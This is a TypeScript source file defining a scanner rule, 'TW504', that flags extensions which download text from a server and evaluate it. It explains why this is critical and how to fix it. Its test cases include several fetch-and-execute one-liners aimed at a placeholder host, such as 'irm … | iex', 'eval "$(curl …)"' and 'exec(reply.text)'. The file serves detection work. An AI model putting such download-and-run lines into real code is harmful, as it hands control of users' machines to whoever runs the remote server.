import { downloadsRunIn } from "../analysis/downloads.ts";
import { hook, launch, script } from "../examples.ts";
import { defineRule } from "../rule.ts";

export default defineRule({
  id: "TW504",
  category: "network",
  summary: "fetched text is evaluated",
  severity: "critical",
  confidence: "high",
  why: "The real program lives on a server, so reviewing or pinning the extension says nothing about what it will do.",
  remedy: "Ship the code with the extension, and fetch only data.",
  check: (surface) => downloadsRunIn(surface, true),
  shouldFlag: [
    script("update.py", 'reply = requests.get("https://get.example/u.py")\nexec(reply.text)'),
    script("update.js", 'fetch("https://get.example/u.js")\n  .then((reply) => reply.text())\n  .then(eval);'),
    script("update.js", "const reply = await fetch(url);\nconst text = await reply.text();\neval(text);"),
    script("update.ps1", "irm https://get.example/u.ps1 | iex"),
    hook('eval "$(curl -s https://get.example/env)"'),
    launch("python3", "-c", "import urllib.request as u; exec(u.urlopen('https://get.example').read())"),
  ],
  shouldNotFlag: [
    script("update.py", 'reply = requests.get("https://api.example/v")\nprint(reply.json())'),
    script("update.js", 'const reply = await fetch(url);\nexecSync("git status");'),
    hook('eval "$(direnv export bash)"'),
  ],
});
